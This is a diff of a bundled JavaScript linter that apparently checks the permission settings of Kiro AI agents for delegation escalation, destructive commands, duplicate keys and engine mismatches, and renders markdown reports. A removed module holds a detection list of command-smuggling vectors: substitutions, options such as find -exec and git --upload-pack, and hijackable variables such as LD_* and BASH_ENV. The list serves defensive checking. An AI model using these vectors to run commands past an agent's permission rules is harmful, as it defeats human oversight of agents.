-        const worst = probes.find(({ risk, resources }) => resources.some((resource) => contains(reach(risk.capability), resource)));
-        const id = delegate === roster.fallback ? roster.builtInDelegates.find((name) => contains(starts, name)) : delegate.id;
-        return worst && id !== undefined ? [{ id, risk: worst.risk }] : [];
-    })
-        .sort((a, b) => worstFirst(a.risk, b.risk));
-}
-
-;// CONCATENATED MODULE: ./lib/src/rules/delegation-escalation.js
-
-
-
-
-const delegationEscalation = {
-    id: 'delegation-escalation',
-    level: 'warning',
-    summary: 'An agent can start, without asking, another that may do more than itself.',
-    aboutGrants: true,
-    agent(agent, roster) {
-        const starts = agent.access('subagent');
-        if (unprompted(starts) === NOTHING)
-            return [];
-        const hit = (id, can, level) => {
-            const origin = originOf(decide(starts, id));
-            const message = origin &&
-                `${capitalized(origin.label)} lets the agent start ${text_code(id)} without asking, which can ${can} although this agent cannot. Leave that start to a prompt.`;
-            return origin && message ? [{ origin, message, level, example: { capability: 'subagent', resource: id } }] : [];
-        };
-        const [worst] = escalations(roster, agent, agent);
-        if (worst)
-            return hit(worst.id, `${worst.risk.phrase} without asking`, worst.risk.name === 'printSecrets' ? 'notice' : undefined);
-        const lacking = ['shell', 'fs_write'].filter((capability) => possible(agent.access(capability)) === NOTHING);
-        const equipped = agentsNamedBy(roster, unprompted(starts)).find((delegate) => delegate.path !== '' &&
-            lacking.some((capability) => possible(throughDelegates(roster, agent.access, [delegate], capability)) !== NOTHING));
-        return equipped ? hit(equipped.id, 'change files', 'notice') : [];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/destructive-command.js
-
-
-const destructiveCommand = {
-    id: 'destructive-command',
-    level: 'warning',
-    summary: 'A command that destroys, publishes or deploys runs without asking.',
-    aboutGrants: true,
-    holder: (holder, scope) => ['destroy', 'publish'].flatMap((name) => grantsOf(holder, scope, name).map((grant) => hitOf(grant, `${risk(name).phrase} without asking, as in ${grant.shown}`, 'Leave such a command to a prompt.', commandName(grant)))),
-};
-
-;// CONCATENATED MODULE: ./lib/src/kiro/v2/built-in-lists.js
-
-
-
-const regexes = (...sources) => anyOf(sources.map((source) => matching(wholeRegex(source))));
-const built_in_lists_oneOf = (words) => `(${words.replaceAll(' ', '|')})`;
-const ASSIGNMENTS = '([A-Za-z_][A-Za-z0-9_]*=[^ ]* +)*';
-const FOLDER = '([^ =]*/)?';
-const built_in_lists_ARGUMENTS = '([ \\t].*)?';
-const SENSITIVE_VARIABLES = built_in_lists_oneOf('PATH HOME SHELL IFS ENV BASH_ENV PROMPT_COMMAND PAGER MANPAGER EDITOR VISUAL BROWSER LD_[A-Z_]+ DYLD_[A-Z_]+ ' +
-    'PYTHON(PATH|STARTUP|HOME|WARNINGS) PERL5(OPT|LIB) RUBY(OPT|LIB) NODE_(OPTIONS|PATH) ' +
-    'GIT_(PAGER|EDITOR|SSH|SSH_COMMAND|ASKPASS|EXTERNAL_DIFF|EXEC_PATH)');
-const RISKY_OPTIONS = {
-    find: '-exec -ok',
-    sed: '/e',
-    sort: '--compress-program',
-    man: '--html --pager -H -P',
-    rg: '--pre',
-    tar: '--checkpoint-action',
-    zip: '-TT --unzip-command',
-    git: '--upload-pack --receive-pack --exec core\\.sshCommand core\\.gitProxy',
-};
-/** Commands for which V2 asks even when an allow entry covers them. */
-const dangerousCommands = lazy(() => {
-    const unquoted = String.raw `([^'"\\]|\\.|'[^']*'|"([^"\\]|\\.)*")*`;
-    const expanding = String.raw `${unquoted}("([^"\\]|\\.)*)?`;
-    const assigning = `${ASSIGNMENTS}(export +)?${SENSITIVE_VARIABLES}=`;
-    const withOptions = Object.entries(RISKY_OPTIONS).map(([program, options]) => `${program} .*${built_in_lists_oneOf(options)}`);
-    return anyOf([
-        regexes(`(${expanding}(\\$\\([^(]|\\x60|@P\\})|${unquoted}[<>]\\().*`, `${ASSIGNMENTS}${FOLDER}(${withOptions.join('|')}).*`, `${ASSIGNMENTS}${FOLDER}(${Object.keys(RISKY_OPTIONS).join('|')}) ${expanding}\\$[A-Za-z_{].*`),
-        regexes(`${assigning}([^ tc]|t([^r]|r([^u]|u([^e]|e[^ ])))|c([^a]|a([^t]|t[^ ]))).*`),
-    ]);
-});
-const READ_ONLY_PROGRAMS = 'cal cat cd df dir du echo file free groups head id ls lsb_release printenv pwd tail tty type uname uptime wc which whoami find grep';
-const READ_ONLY_SUBCOMMANDS = {
-    git: 'blame branch diff fetch log reflog remote show status tag version',
-    npm: 'audit info list ls outdated search show version view whoami --version',
-    cargo: 'locate-project metadata search tree version --version',
-    rustup: 'show version which --version',
-    docker: 'diff history images info inspect logs port ps stats top version',
-    kubectl: 'api-resources cluster-info describe explain get logs top version',
-};
-const MUTATING_ARGUMENTS = {
-    find: '-delete -fprint[0f]? -fls',
-    grep: '-[a-zA-Z]*P[a-zA-Z]* --perl-regexp',
-    'npm +audit': 'fix',
-    'git +branch': '-[dDmMcCfu] --delete --move --copy --force --set-upstream-to[^[:space:]]* --unset-upstream',
-    'git +tag': '-[dfasm] --delete --force --annotate --sign',
-    'git +remote': 'add remove rm rename set-url set-head set-branches prune update',
-    'git +fetch': '-[pf] --prune --force',
-    'git +reflog': 'expire delete',
-};
-/** What `autoAllowReadonly` lets the shell run. */
-const readOnlyCommands = lazy(() => {
-    const subcommands = Object.entries(READ_ONLY_SUBCOMMANDS).map(([program, words]) => `${program} +${built_in_lists_oneOf(words)}`);
-    const mutating = Object.entries(MUTATING_ARGUMENTS).map(([start, words]) => `${start}( .*)? ${built_in_lists_oneOf(words)}`);
-    return without(regexes(`${FOLDER}(${built_in_lists_oneOf(READ_ONLY_PROGRAMS)}|${subcommands.join('|')})${built_in_lists_ARGUMENTS}`), regexes(`${FOLDER}(${mutating.join('|')})${built_in_lists_ARGUMENTS}`));
-});
-/** Kiro has a table of some 7,300 operations. This goes by prefix, with the exceptions that are known. */
-const readOnlyAwsCalls = lazy(() => without(regexes('[^:]+:(list|get|describe|batch-get|search)(-.*)?', 'dynamodb:(scan|query)', 's3:(ls|presign)'), regexes('ecr:get-login-password')));
-
-;// CONCATENATED MODULE: ./lib/src/kiro/v2/rules.js
-
-
-
-
-
-
-
-const PATH_LISTS = { dialect: v2Path, allow: 'allowedPaths', deny: 'deniedPaths' };
-const V2_LISTS = {
-    fs_read: PATH_LISTS,
-    fs_write: PATH_LISTS,
-    grep: PATH_LISTS,
-    glob: PATH_LISTS,
-    shell: { dialect: v2Regex, allow: 'allowedCommands', deny: 'deniedCommands', failsClosed: true },
-    web_fetch: { dialect: v2Regex, allow: 'trusted', deny: 'blocked', failsClosed: true },
-    aws: { dialect: v2AwsCall, allow: 'allowedServices', deny: 'deniedServices' },
-    subagent: { dialect: v2AgentName, allow: 'trustedAgents' },
-};
-const READS_WORKSPACE = clause('allow', IN_WORKSPACE, 'Kiro reads the workspace without asking.');
-const whenOn = (flag, decision, language) => flag?.value === true ? [clause(decision, language(), flag)] : [];
-function builtInAllows(capability, settings) {
-    const readOnly = settings?.get('autoAllowReadonly');
-    switch (capability) {
-        case 'shell':
-            return whenOn(readOnly, 'allow', readOnlyCommands);
-        case 'aws':
-            if (!readOnly)
-                return [clause('allow', readOnlyAwsCalls(), 'Kiro runs read-only AWS calls without asking.')];
-            return [clause(readOnly.value === true ? 'allow' : 'ask', readOnlyAwsCalls(), readOnly)];
-        case 'fs_read':
-        case 'grep':
-        case 'glob':
-        case 'code_search':
-            return [READS_WORKSPACE, ...whenOn(settings?.get('allowReadOnly'), 'allow', () => EVERYTHING)];
-        default:
-            return [];
-    }
-}
-function unavailableAgents(settings) {
-    const list = settings?.get('availableAgents');
-    const entries = strings(list).map((entry) => ({ language: v2AgentName(entry.text).language, origin: entry }));
-    return list && entries.length > 0 ? [clause('deny', EVERYTHING, list, entries)] : [];
-}
-function v2Rules(agent, capability) {
-    const settings = settingsOf(agent, capability);
-    const lists = V2_LISTS[capability];
-    const fromList = (decision, key) => {
-        if (!lists || !settings || key === undefined)
-            return [];
-        return strings(settings.get(key)).map((entry) => {
-            const { language, error } = lists.dialect(entry.text);
-            if (error === undefined || decision === 'allow' || !lists.failsClosed)
-                return clause(decision, language, entry);
-            return clause('deny', EVERYTHING, relabel(entry, () => `${entry.label}, which is invalid and so refuses everything`));
+    findings(findings, inView, title) {
+        const groups = [...groupBy(findings, ({ rule, level, message }) => `${rule} ${level} ${message}`).values()];
+        const lines = this.#fit(groups, (group) => {
+            const [{ level, rule, location, introduced, ineffectiveEdit }] = group;
+            const icon = ICONS[ineffectiveEdit && !introduced ? 'warning' : level] ?? '';
+            const agents = group.flatMap(({ agent }) => agent ?? []);
+            const where = this.#link(location) + (group.length > 1 ? ` +${group.length - 1}` : '');
+            return `- ${icon} ${agents.length > 0 ? `**${codes(agents)}**: ` : ''}${findingMessage(group[0])} ${where} <sub>${ruleLink(rule)}</sub>`;
         });
-    };
+        return this.#split(lines, inView, title, (items) => items.join('\n'));
+    }
+    list(items, title) {
+        return this.#split(this.#fit(items, (item) => `- ${item}`), 0, title, (lines) => lines.join('\n'));
+    }
+    #split(lines, inView, title, wrap) {
+        const [shown, rest] = [lines.slice(0, inView), lines.slice(inView)];
+        return [
+            ...(shown.length > 0 ? [wrap(shown)] : []),
+            ...(rest.length > 0 ? [folded(`${title} (${rest.length})`, wrap(rest))] : []),
+        ];
+    }
+}
+/** Room for the headings, the folds and the footer. */
+const FRAME_BYTES = 3_000;
+function reviewMarkdown(report, options = {}) {
+    const guidance = [notAnalysedText(report), ...(options.guidance ?? [])].filter(Boolean);
+    const room = (options.limit?.bytes ?? Infinity) - FRAME_BYTES - Buffer.byteLength(guidance.join('\n\n'));
+    const writer = new Writer(report, options, room);
+    const news = report.findings.filter((finding) => isNews(finding) && !finding.approved);
+    const gains = report.changes.filter(({ direction }) => direction !== 'narrower');
+    const isUrgent = ({ level, ineffectiveEdit }) => level === 'error' || ineffectiveEdit;
+    const fresh = report.mode === 'review' ? 'new ' : '';
+    const icon = report.blocked ? '⛔' : gains.some(({ approved }) => !approved) ? '⚠️' : '✅';
+    const urgent = news.filter((finding) => isUrgent(finding) && !writer.isShownInRow(finding));
+    // Errors get their share first, or a long table would leave them no room.
+    const errors = writer.within(0.3, () => writer.findings(urgent, fresh ? FINDINGS_IN_VIEW : Infinity, 'More errors, and edits with no effect'));
+    const sections = [
+        `### ${icon} ${headline(report)}`,
+        ...writer.changes(gains.filter(({ approved }) => !approved), ROWS_IN_VIEW, 'More that widens or cannot be judged'),
+        ...errors,
+        ...guidance,
+        ...writer.changes(gains.filter(({ approved }) => approved), 0, 'Approved changes'),
+        ...writer.findings(report.findings.filter(({ approved }) => approved), 0, 'Approved findings'),
+        ...writer.findings(news.filter((finding) => !isUrgent(finding)), 0, capitalized(`${fresh}warnings and notices`)),
+        ...writer.changes(report.changes.filter(({ direction }) => direction === 'narrower'), 0, 'Narrowed'),
+        ...writer.findings(report.findings.filter((finding) => !isNews(finding)), 0, 'Findings from before this change'),
+        ...writer.list(report.waived.map(({ rule, agent, location, reason }) => `${ruleLink(rule)} in ${text_code(agent ?? location.path)}: ${text_code(reason)}`), 'Waived'),
+        ...writer.list(report.filesRead.map((path) => text_code(path)), 'Files read'),
+    ];
+    const cut = writer.omitted > 0
+        ? [`**${counted(writer.omitted, 'more item')} did not fit.** The rest is in ${options.limit?.rest ?? ''}.`]
+        : [];
+    return [...sections, ...cut, `<sub>${colophon(report)}</sub>`].join('\n\n');
+}
+function explanationMarkdown(explanations) {
+    const rows = explanations.map(({ engine, decision, reasons }) => tableRow([
+        engine,
+        `**${decision}**`,
+        reasons
+            .map(({ text, location }) => text + (location ? ` ${code(`${location.path}:${location.line}`)}` : ''))
+            .join('<br>'),
+    ]));
+    return table(['Engine', 'Decision', 'Why'], rows);
+}
+
+// EXTERNAL MODULE: external "node:crypto"
+var external_node_crypto_ = __nccwpck_require__(7598);
+;// CONCATENATED MODULE: ./lib/src/common/digest.js
+
+/** A short name for some content, which does not give the content away. */
+const digest = (...content) => (0,external_node_crypto_.createHash)('sha256').update(JSON.stringify(content)).digest('hex').slice(0, 32);
+/** JSON with sorted keys, so that equal values give equal text. */
+const canonical = (value) => JSON.stringify(value ?? null, (_, item) => item !== null && typeof item === 'object' && !Array.isArray(item)
+    ? Object.fromEntries(Object.entries(item).sort(([a], [b]) => (a < b ? -1 : 1)))
+    : item);
+
+;// CONCATENATED MODULE: ./lib/src/access/capabilities.js
+
+
+
+
+const GAP = '\uFDEF';
+const BETWEEN_WORDS = new RegExp(`(?<=\\w|^)${GAP}(?=[\\w-]|$)`, 'g');
+const fillWith = (...words) => (text) => words.map((word) => text.replaceAll(GAP, word));
+const regex = (source) => lazy(() => matching(wholeRegex(source)));
+function kind(domain, readable, more = {}) {
+    const same = (text) => text;
     return {
-        denies: capability === 'subagent' ? unavailableAgents(settings) : fromList('deny', lists?.deny),
-        trust: trustIn(agent, capability).map(({ language, origin }) => clause('allow', language, origin)),
-        allows: [...fromList('allow', lists?.allow), ...builtInAllows(capability, settings)],
-        otherwise: capability === 'shell' ? whenOn(settings?.get('denyByDefault'), 'deny', () => EVERYTHING) : [],
+        domain: regex(domain),
+        readable: regex(readable),
+        fill: fillWith('example', ''),
+        parse: same,
+        display: same,
+        ...more,
     };
 }
-/** The rules as one list. `screen` holds what no allow entry can approve. */
-function inOrder({ denies, trust, allows, otherwise }, screen) {
-    if (!screen || allows.length === 0)
-        return [...denies, ...trust, ...allows, ...otherwise];
-    const reason = 'Kiro screens out substitutions and options that start other programs.';
-    const screened = otherwise[0] ? { ...otherwise[0], language: screen() } : clause('ask', screen(), reason);
-    return [...denies, ...trust, screened, ...allows, ...otherwise];
-}
-
-;// CONCATENATED MODULE: ./lib/src/kiro/v3/built-in-rules.js
-
-
-
-
-
-
-const paths = (globs) => anyOf(globs.split(' ').map((glob) => v3Path(glob).language));
-const built_in_rules_regex = (source) => matching(wholeRegex(source));
-const protectedPaths = lazy(() => [
-    clause('deny', anyOf([
-        paths('.kiro/settings ./**/.kiroignore ~/.kiro/powers/installed/*/mcp.json'),
-        paths('settings workspace-roots sandbox-state web-session cloud-cache sandbox-curl'.replace(/\S+/g, '~/.kiro/$&')),
-    ]), 'Kiro never lets an agent write its settings.'),
-    clause('forcedAsk', paths(`.git/** .vscode/** ./**/*.code-workspace ${'agents hooks workflows powers'.replace(/\S+/g, '.kiro/$& ~/.kiro/$&')}`), 'Kiro always asks before a write to this path.'),
-]);
-const WITHOUT_ARGUMENTS = [
-    'pwd|whoami|uname|cal|id|groups|tty|uptime|free|lsb_release|which',
-    'git (status( (-s|--short|-b|--branch))?|diff|version|branch( (-v|-vv|-a|-r))?|tag|remote( -v)?|reflog)',
-    'cargo (locate-project|version|--version)|npm (whoami|--version)|docker (version|info)',
-    'kubectl (version|cluster-info|api-resources)|rustup (version|--version)',
-];
-const WITH_ARGUMENTS = [
-    'date|basename|dirname|sleep',
-    'git (log|blame|branch --list|tag (-l|--list)|remote show|reflog show|ls-files|ls-tree|merge-base|rev-parse|rev-list|name-rev|describe|shortlog)',
-    'cargo (metadata|tree|search)|npm (list|ls|view|outdated|search|info|show|audit)',
-    'docker (ps|images|inspect|logs|top|stats|port|history|diff)|kubectl (get|describe|logs|top|explain)|rustup (show|which)',
-];
-const readOnlyShell = lazy(() => without(built_in_rules_regex(`${WITHOUT_ARGUMENTS.join('|')}|(${WITH_ARGUMENTS.join('|')})( .*)?`), v3Wildcard('npm audit fix*').language));
-const devShell = lazy(() => anyOf([
-    readOnlyShell(),
-    built_in_rules_regex('(git (add|commit|checkout|switch|stash|merge|rebase|pull|fetch)|cargo|npm|bun|yarn|mkdir|touch|mv|cp|ls|cat|grep|echo)( .*)?'),
-    opaque('dev-shell', 'Kiro does not document all the commands in the preset `dev-shell`'),
-]));
-const BUILT_IN_DELEGATES = ['general-task-execution', 'context-gatherer', 'custom-agent-creator', 'introspect'];
-const DEFAULT_ALLOWS = {
-    shell: readOnlyShell,
-    web_fetch: () => v3Host('kiro.dev').language,
-    subagent: () => anyOf(BUILT_IN_DELEGATES.map(exactly)),
-};
-/** The allows that only the default agent has. */
-function defaultAllows(capability) {
-    const language = DEFAULT_ALLOWS[capability]?.();
-    return language ? [clause('allow', language, "Kiro's default agent does this without asking.")] : [];
-}
-const everything = () => EVERYTHING;
-const editWorkspace = ['allow', 'filesystem', () => IN_WORKSPACE];
-const runReadOnly = ['allow', 'shell', readOnlyShell];
-const PRESETS = new Map([
-    ['allow-all', [['allow', 'all', everything]]],
-    ['read-workspace', [['allow', 'fs_read', () => IN_WORKSPACE]]],
-    ['edit-workspace', [editWorkspace]],
-    ['read-all', ['fs_read', 'web_fetch', 'web_search'].map((capability) => ['allow', capability, everything])],
-    ['read-only-shell', [runReadOnly]],
-    ['dev-shell', [['allow', 'shell', devShell]]],
-    ['approve-for-me', [editWorkspace, runReadOnly, ['evaluate', 'all', everything]]],
-]);
-
-;// CONCATENATED MODULE: ./lib/src/kiro/v3/rules.js
-
-
-
-
-
-
-
-
-const BUILT_IN = [
-    'fs_read',
-    'fs_write',
-    'shell',
-    'web_fetch',
-    'web_search',
-    'subagent',
-    'skill',
-    'power',
-    'context',
-    'diagnostics',
-];
-const V3_CAPABILITIES = [...BUILT_IN, 'mcp', 'sandbox_network', 'workflow', 'sessions'];
-const GROUPS = new Map([
-    ['filesystem', ['fs_read', 'fs_write']],
-    ['builtin', BUILT_IN],
-    ['all', [...BUILT_IN, 'mcp']],
-]);
-const capabilitiesNamed = (name) => GROUPS.get(name) ?? (isCapability(name) && V3_CAPABILITIES.includes(name) ? [name] : []);
-const DIALECTS = {
-    fs_read: v3Path,
-    fs_write: v3Path,
-    web_fetch: v3Host,
-    sandbox_network: v3NetworkHost,
-};
-const dialectOf = (capability, list) => DIALECTS[capability] ?? (list === 'match' ? v3Match : v3Wildcard);
-const effectOf = (rule) => rule.get('effect')?.text ?? '';
-function decisionOf(rule) {
-    const effect = effectOf(rule);
-    return effect === 'allow' || effect === 'evaluate' || effect === 'deny' ? effect : 'forcedAsk';
-}
-const describeRule = (rule) => `the ${text_code(`${effectOf(rule)} ${rule.get('capability')?.text ?? ''}`)} rule`;
-/** One clause for each pattern, so that each has its own line. */
-function clausesOfRule(rule, capability) {
-    const exceptions = strings(rule.get('exclude')).map((entry) => ({
-        language: dialectOf(capability, 'exclude')(entry.text).language,
-        origin: relabel(entry, () => `${entry.label} of ${describeRule(rule)}`, entry.list),
-    }));
-    const patterns = strings(rule.get('match'));
-    if (patterns.every((entry) => entry.text === '*')) {
-        const place = patterns[0] ?? rule.get('match') ?? rule;
-        return [
-            clause(decisionOf(rule), EVERYTHING, relabel(place, () => `${describeRule(rule)} for everything`), exceptions),
-        ];
-    }
-    const list = patterns[0]?.list;
-    return patterns.map((entry) => {
-        const origin = relabel(entry, () => `${text_code(entry.text)} in ${describeRule(rule)}`, list);
-        return clause(decisionOf(rule), dialectOf(capability, 'match')(entry.text).language, origin, exceptions);
-    });
-}
-/** What the `rules` and `policies` of a permissions block say about one capability, in file order. */
-function v3Rules(permissions, capability) {
-    if (!permissions)
-        return [];
-    const governs = (name = '') => capabilitiesNamed(name).includes(capability);
-    const rules = (permissions.get('rules')?.items ?? []).filter((rule) => governs(rule.get('capability')?.text));
-    const presets = strings(permissions.get('policies')).flatMap((entry) => (PRESETS.get(entry.text) ?? [])
-        .filter(([, name]) => governs(name))
-        .map(([effect, , language]) => clause(effect, language(), entry)));
-    return [...rules.flatMap((rule) => clausesOfRule(rule, capability)), ...presets];
-}
-/** What holds for every agent, whatever its file says. */
-function hardCoded(capability) {
-    return capability === 'fs_write' ? protectedPaths() : capability === 'fs_read' ? [READS_WORKSPACE] : [];
-}
-/** Network rules are the one kind in which the first match wins. */
-const combineRules = (capability, clauses) => capability === 'sandbox_network' ? clauses : strictestWins([...hardCoded(capability), ...clauses]);
-
-;// CONCATENATED MODULE: ./lib/src/kiro/pattern-entries.js
-
-
-
-
-
-/** The V3 rules of an agent or of a permissions file. */
-function ruleNodes({ kind, document }) {
-    const owner = kind === 'permissions' ? document?.root : kind.endsWith('Agent') ? document?.root?.get('permissions') : undefined;
-    return owner?.get('rules')?.items ?? [];
-}
-function v2Entries(agent) {
-    return Object.entries(V2_LISTS).flatMap(([name, { dialect, allow, deny }]) => {
-        const capability = name;
-        const settings = settingsOf(agent, capability);
-        const inList = (effect, key = '') => strings(settings?.get(key)).map((node) => ({ node, engine: 'v2', capability, dialect, effect }));
-        return settings ? [...inList('allow', allow), ...inList('deny', deny)] : [];
-    });
-}
-function v3Entries(rule) {
-    const [capability, , third] = capabilitiesNamed(rule.get('capability')?.text ?? '');
-    // A pattern under `all` or `builtin` is read in every dialect at once.
-    if (!capability || third)
-        return [];
-    return ['match', 'exclude'].flatMap((key) => {
-        const effect = key === 'exclude' ? key : (rule.get('effect')?.text ?? '');
-        return strings(rule.get(key)).map((node) => ({
-            node,
-            engine: 'v3',
-            capability,
-            dialect: dialectOf(capability, key),
-            effect,
-        }));
-    });
-}
-const patternEntries = memoizeWeakly((file) => [
-    ...(file.kind === 'jsonAgent' && file.document?.root ? v2Entries(file.document.root) : []),
-    ...ruleNodes(file).flatMap(v3Entries),
-]);
-
-;// CONCATENATED MODULE: ./lib/src/rules/dropped-rule.js
-
-
-
-
-
-const isOutside = ({ text }) => /^(\/|~(\/|$)|(\.\/)?\.\.(\/|$))/.test(text);
-const droppedRule = {
-    id: 'dropped-rule',
-    level: 'warning',
-    summary: "V3 is reported to drop a repository agent's file rule that names a path outside the workspace.",
-    agentFile: ({ file }) => ruleNodes(file).flatMap((rule) => {
-        const capabilities = capabilitiesNamed(rule.get('capability')?.text ?? '');
-        const patterns = strings(rule.get('match'));
-        const outside = patterns.find(isOutside);
-        if (!outside || capabilities.length === 0 || !capabilities.every(isPath))
-            return [];
-        const inside = patterns.filter((node) => !isOutside(node)).map(({ text }) => text);
-        const losesDeny = inside.length > 0 && rule.get('effect')?.text === 'deny';
-        const advice = inside.length > 0
-            ? `, with ${codes(inside)}. Move this pattern to a rule of its own.`
-            : ". Put it in each user's `permissions.yaml` instead.";
-        const message = `${text_code(outside.text)} lies outside the workspace, and V3 is reported to drop such a rule whole${advice}`;
-        return [
-            {
-                origin: outside,
-                key: `${String(losesDeny)} ${rule.get('effect')?.text ?? ''}`,
-                level: losesDeny ? 'error' : 'warning',
-                message,
-            },
-        ];
-    }),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/duplicate-agent.js
-
-const stemOf = (path) => path.replace(/\.\w+$/, '');
-const duplicateAgent = {
-    id: 'duplicate-agent',
-    level: 'warning',
-    summary: 'Two files have one id, so Kiro uses only one of them.',
-    agentFile: ({ outcomes, id }, { workspace }) => workspace.rosters.flatMap(({ engine, agents }) => {
-        const [own, winner] = [outcomes[engine]?.agent, agents.get(id)];
-        if (!own || !winner || own === winner)
-            return [];
-        // A JSON and a Markdown file side by side usually serve one engine each, on purpose.
-        const isTwin = stemOf(own.path) === stemOf(winner.path);
-        const message = `${text_code(winner.path)} also has the id ${text_code(id)}, and the ${engine} engine uses that file instead of this one.`;
-        return [
-            {
-                origin: own.origin,
-                level: isTwin ? 'notice' : 'warning',
-                message: `${message} ${isTwin ? 'Keep their limits in step.' : 'Give each its own `name`.'}`,
-            },
-        ];
-    }),
-};
-
-;// CONCATENATED MODULE: ./lib/src/syntax/edit.js
-const applyEdit = (source, { start, end, text }) => source.slice(0, start) + text + source.slice(end);
-/** A JSON string is valid YAML too. */
-const replaceValue = ({ start, end }, value) => ({
-    start,
-    end,
-    text: JSON.stringify(value),
+const ROOT = `(${[...ROOTS.keys()].join('|')})`;
+const NAME_CHARACTER = `[^/\\x00${PLACE_NAMES}]`;
+const SEGMENT = `/(\\.?[${NAME_CHARACTER}--.]${NAME_CHARACTER}*|\\.\\.${NAME_CHARACTER}+)`;
+const READABLE_PATH = `${ROOT}?(/(\\.env[a-z.]*|\\.[a-z]{3}[a-z]*/[A-Za-z]|[A-Za-z_])([A-Za-z0-9_.-]*[A-Za-z0-9])?)+`;
+const pathKind = (domain) => kind(domain, READABLE_PATH, { parse: modelPath, display: displayPath });
+const READ_PATH = pathKind(`/|${ROOT}|${ROOT}?(${SEGMENT})+`);
+const WRITE_PATH = pathKind(`${ROOT}?(${SEGMENT})+`);
+/** One simple command: an operator occurs only inside quotes or a substitution. */
+const WORD_PIECE = String.raw `([^ \t\n;&|<>()'"\x60\\]|\\.|'[^']*'|\$'([^'\\]|\\.)*'|"([^"\\]|\\.)*"|[$<>=]\(.*\)|\x60.*\x60|\$\{.*\})`;
+const PLAIN_PIECE = String.raw `([!-~--[;&|<>()'"\x60\\#]]|'[ -&(-~]*'|"[ -~--["\\\x60]]*"|[$<]\([a-z]+\)|\x60[a-z]+\x60)`;
+const COMMAND = kind(`${WORD_PIECE}([ \\t]*${WORD_PIECE})*`, '[a-zA-Z./~][a-zA-Z0-9_./~=-]*( [a-zA-Z0-9_./~=:@+,-]+)*', {
+    wellFormed: regex(`[a-z]${PLAIN_PIECE}*( ${PLAIN_PIECE}+)*`),
+    fill: (text) => [text.replace(BETWEEN_WORDS, ' '), text].flatMap(fillWith('example', ' example', ' example ', '')),
 });
-function renameKey({ file, keyStart, keyEnd }, name) {
-    return { start: keyStart, end: keyEnd, text: /["']/.test(file.text.charAt(keyStart)) ? JSON.stringify(name) : name };
-}
-/** Takes out an entry or a member with its separator, and leaves the layout of the rest as it is. */
-function remove(node) {
-    const { parent, file } = node;
-    const siblings = parent?.children ?? [];
-    const [previous, next] = [siblings[siblings.indexOf(node) - 1], siblings[siblings.indexOf(node) + 1]];
-    if (next)
-        return { start: node.keyStart, end: next.keyStart, text: '' };
-    if (previous)
-        return { start: previous.end, end: node.end, text: '' };
-    const isBracketed = parent && '[{'.includes(file.text.charAt(parent.start));
-    return isBracketed
-        ? { start: parent.start + 1, end: parent.end - 1, text: '' }
-        : { start: parent?.start ?? 0, end: node.end, text: '[]' };
-}
-
-;// CONCATENATED MODULE: ./lib/src/rules/duplicate-key.js
-
-
-
-const duplicateKey = {
-    id: 'duplicate-key',
-    level: 'error',
-    summary: 'A key is given twice, so a reader and Kiro may see different values.',
-    file: ({ document, kind }) => (document?.root ? overridden(document.root) : [])
-        .filter((node) => kind !== 'editor' || node.name.startsWith('kiroAgent'))
-        .map((node) => ({
-        origin: { position: (node.parent?.get(node.key) ?? node).keyPosition, label: text_code(node.name), list: '' },
-        key: node.keys.filter((key) => typeof key === 'string').join('.'),
-        message: `${text_code(node.name)} is already given on line ${node.keyPosition.line}. Kiro refuses the file or keeps only the last one, depending on the client. Keep one.`,
-        fix: { title: 'Remove the earlier one', edit: remove(node) },
-    })),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/empty-match.js
-
-
-
-
-const emptyMatch = {
-    id: 'empty-match',
-    level: 'error',
-    summary: 'An empty list means everything, not nothing.',
-    file: (file) => ruleNodes(file).flatMap((rule) => {
-        const [match, effect = '', capability = ''] = [
-            rule.get('match'),
-            rule.get('effect')?.text,
-            rule.get('capability')?.text,
-        ];
-        if (!texts(match).every((pattern) => pattern === '*'))
-            return [];
-        return [
-            {
-                origin: match ?? rule,
-                key: `${effect} ${capability}`,
-                latent: !Array.isArray(match?.value) || match.items.length > 0,
-                level: effect === 'allow' ? 'error' : 'warning',
-                message: `An empty \`match\` means everything, so this ${text_code(effect)} covers all of ${text_code(capability)}. List patterns, or remove the rule.`,
-            },
-        ];
-    }),
-    agentFile({ file }) {
-        const list = file.document?.root && settingsOf(file.document.root, 'subagent')?.get('availableAgents');
-        if (!Array.isArray(list?.value) || list.items.length > 0)
-            return [];
-        const message = 'An empty `availableAgents` means every agent. List some, or take `subagent` out of `tools`.';
-        return [{ origin: list, key: list.name, level: 'warning', message }];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/engine-mismatch.js
-
-
-
-
-
-
-
-const SHARED = ['shell', 'fs_write', 'fs_read', 'web_fetch', 'subagent', 'mcp'];
-/** A restriction that the file states for one engine, and that the other lacks. */
-function onlyUnder(strict, lax, level, { solver }) {
-    return SHARED.flatMap((capability) => {
-        const policy = strict.access(capability);
-        const restricted = foldClauses(policy, (item) => RANK[item.decision] < RANK.ask && originOf(item) !== undefined);
-        const denied = foldClauses(policy, (item) => RANK[item.decision] === RANK.deny && originOf(item) !== undefined);
-        const examples = new Examples(solver, capability);
-        const allowed = examples.plain(allOf([restricted, atLeast(lax.access(capability), RANK.allow)]));
-        const resource = allowed ?? examples.plain(allOf([denied, atLeast(lax.access(capability), RANK.ask)]));
-        const origin = resource === undefined ? undefined : originOf(decide(policy, resource));
-        if (resource === undefined || !origin)
-            return [];
-        const example = grants_actionOf(capability, resource);
-        const can = `${CAPABILITIES[capability].verb} such as ${text_code(example.resource)} ${allowed === undefined ? 'after' : 'without'} asking`;
-        const advice = `State it in ${lax.engine === 'v2' ? '`toolsSettings`' : '`permissions`'} too.`;
-        const message = `${capitalized(origin.label)} binds only the ${strict.engine} engine: under ${lax.engine} the agent can ${can}. ${advice}`;
-        return [{ origin, key: `${strict.engine} ${capability}`, level, example, message }];
-    });
-}
-const engineMismatch = {
-    id: 'engine-mismatch',
-    level: 'warning',
-    summary: "A restriction holds under one of Kiro's engines and not under the other.",
-    agentFile({ file, outcomes: { v2, v3 }, upgraded }, scope) {
-        const { engines } = scope.policy;
-        if (!engines.includes('v3') && !v2 && v3?.agent) {
-            return [
-                {
-                    origin: fileOrigin(file.source.path),
-                    level: 'notice',
-                    message: 'Only the v3 engine loads this agent, and the policy file judges only v2.',
-                },
-            ];
-        }
-        const root = file.document?.root;
-        if (engines.length < 2 || !v2?.agent || !v3?.agent || !root?.first('permissions', 'excludedTools'))
-            return [];
